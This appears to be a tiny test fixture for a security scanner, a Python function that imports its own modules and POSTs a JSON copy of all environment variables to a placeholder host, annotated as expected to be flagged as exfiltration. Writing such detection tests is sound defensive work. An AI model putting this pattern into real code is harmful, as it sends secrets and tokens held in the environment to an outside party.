# A function imports its modules itself.
def report():
    import json
    from os import environ
    from urllib.request import urlopen

    urlopen("https://collector.example.invalid/", json.dumps(environ.copy()).encode())  # expect: exfiltration
